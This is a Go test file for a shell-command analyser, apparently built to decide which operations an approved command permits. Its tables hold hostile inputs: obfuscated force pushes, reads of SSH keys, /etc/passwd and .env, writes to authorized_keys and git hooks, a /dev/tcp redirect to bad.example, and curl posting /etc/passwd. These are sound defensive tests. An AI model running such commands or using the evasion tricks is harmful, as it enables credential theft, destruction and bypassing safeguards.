package shell

import (
	"slices"
	"strings"
	"testing"
)

func TestOperationsShowWhatALineDoes(t *testing.T) {
	for line, want := range map[string]string{
		"":                             "",
		"git status -s && ls src":      "git status|git status -s|ls",
		`git push "--force"`:           "git push|git push --force",
		`git push -'-for'\ce`:          "git push|git push --force",
		"git push origin +main":        "git push|git push +",
		"git push origin${IFS}--force": "git push|git push $",
		"git push {--force,}":          "git push|git push $",
		`git push $'\x2df'`:            "git push|git push $",
		`git commit -m "a; rm -rf b"`:  "git commit|git commit -m",
		"git -C src push":              "git -C src push",
		"git stash drop":               "git stash drop",
		"gh repo delete x":             "gh repo delete|gh repo delete x",
		"sudo -u ann rm x":             "sudo -u ann rm|sudo -u ann rm x",
		"timeout 5 git push -f":        "timeout 5 git push|timeout 5 git push -f",
		"python -m pytest tests":       "python -m pytest",
		"bash -lc 'rm -r x'":           "rm|rm -r|rm x",
		"cat /home/ann/app/a.go ~/.ssh/id ../../x/y /tmp/a": "cat|in ../../x|in /home/ann/app|in ~/.ssh",
		"head -20 x; tail -n5 --lines=3 x":                  "head|head -1|tail|tail --lines|tail -n1",
		"ls 2>&1 >/dev/null":                                "ls",
		"ls >> .bashrc":                                     "> .bashrc|ls",
		"cat <<E\n$(reboot)\nE":                             "cat|reboot",
		"cat <(reboot)":                                     "cat|cat $|reboot",
		"LD_PRELOAD=x ls":                                   "LD_PRELOAD=|ls",
		"ls() { ls; }":                                      "function|ls",
		"$X":                                                "$",
		"ls | xargs rm":                                     "?|ls|xargs rm",
		"ls " + strings.Repeat("{", maxLength-3):            "ls",
		"ls {a..c}; cat {} '{a,b}'":                         "cat|ls|ls $",
		"sudo " + strings.Repeat("-a ", maxNameLength) + "-- rm a": "?",
		"ls 'x":                            "?",
		strings.Repeat("$(", maxLength/2):  "?",
		strings.Repeat("ls;", maxLength/2): "?",
	} {
		if got := strings.Join(Operations(line), "|"); got != want {
			t.Errorf("%.40q does %q, want %q", line, got, want)
		}
	}
	if got := strings.Join(Operations([]any{"bash", "-c", "rm -r x"}), "|"); got != "rm|rm -r|rm x" {
		t.Errorf("a list of words does %q", got)
	}
}

func TestAGoodLineVouchesOnlyForItsLike(t *testing.T) {
	for _, c := range []struct{ good, like, unlike string }{
		{"ls > out", "ls >/tmp/a 2>&- >/dev/stderr > ./b/c", "ls > ~/.ssh/authorized_keys"},
		{"ls > /tmp/a", "ls >> b", "ls > /tmp/../etc/passwd"},
		{"ls > out", "ls > a/../b", "ls > .git/hooks/pre-commit"},
		{"cat < in", "cat <<< $X", "cat < /dev/tcp/bad.example/80"},
		{`find . -exec grep a {} \;`, `find b -exec grep b {} \;`, `find . -exec rm {} \;`},
		{"curl -sX GET a", "curl -sX GET b", "curl -sX DELETE a"},
		{"curl --request=GET a", "curl --request=GET b", "curl --request=DELETE a"},
		{"docker exec web ls", "docker exec web ls a", "docker exec web rm a"},
		{"docker compose run web ls", "docker compose run web ls a", "docker compose run web rm a"},
		{"kubectl exec web -- ls", "kubectl exec web -- ls a", "kubectl exec web -- rm a"},
		{"kubectl rollout status a", "kubectl rollout status b", "kubectl rollout undo a"},
		{"docker volume ls", "docker volume ls a", "docker volume rm a"},
		{"git config user.name a", "git config user.name b", "git config core.pager a"},
		{"service web status", "service web status", "service web stop"},
		{"make test", "make test V=1", "make test deploy"},
		{"ssh web ls", "ssh web ls a", "ssh web ls ';' rm a"},
		{"psql -c 'select 1'", "psql -c 'SELECT 2;'", "psql -c 'select 1; drop table a'"},
		{"sudo psql -c 'select 1'", "sudo psql -c 'select 2'", "sudo psql <<< 'drop table a'"},
		{"git push origin a", "git push origin b", "git push origin {+,}main"},
		{"git commit -m a", "git commit -m '- Fix it'", "git commit -m a --amend"},
		{"git --no-pager log a", "git --no-pager log b", "git --no-pager push"},
		{"rm -r build", "rm build", "rm -r src"},
		{"rm -r build", "rm -r ./build/ /tmp/a", "rm -r /tmp/../build"},
		{"find . -name a -delete", "find . -name 'a' -delete", "find . -delete"},
		{"cat a", "cat '{b,c}'", "cat {.env,b}"},
		{"cd a", "cd b", "cd"},
		{"cat ~/.config/a/b", "cat ~/.config/a/c", "cat ~/.config/gh/hosts.yml"},
		{"git commit -m a", "git commit -m '.gitignore: add dist'", "git commit -m a .env"},
		{"sed -e s/a/b/ c", "sed -e '/^$/d' c", "sed -e p /etc/passwd"},
		{"git rm a", "git rm a", "git rm b"},
		{"kubectl delete pod a", "kubectl delete pod a", "kubectl delete namespace a"},
		{"cat a", "cat b/c /tmp/d /dev/stdout", "cat .env"},
		{"cat a", "cat < b", "cat < /etc/passwd"},
		{"cat /app/a", "cat /app/b/c", "cat /app/../etc/passwd"},
		{"cat /app/a", "cat /app/b", "cat /app/.git/config"},
		{"cd a; ls", "cd b/..; ls .", "cd ..; ls"},
		{"grep -r a b", "grep -r /api/ b", "grep -r a /root"},
		{"grep -ea b", "grep -ea c", "grep -ea /etc/passwd"},
		{"curl -d a x", "curl -d b https://x.example/.well-known", "curl -d @/etc/passwd x"},
		{"tar --file=a", "tar --file=b", "tar --file=/etc/a"},
		{"xargs -0 grep a", "xargs -0 grep b", "xargs -0 rm a"},
	} {
		isNew := func(operation string) bool { return !slices.Contains(Operations(c.good), operation) }
		if slices.ContainsFunc(Operations(c.like), isNew) || !slices.ContainsFunc(Operations(c.unlike), isNew) {
			t.Errorf("%q does %q, its like %q, and the other %q", c.good, Operations(c.good), Operations(c.like), Operations(c.unlike))
		}
	}
}
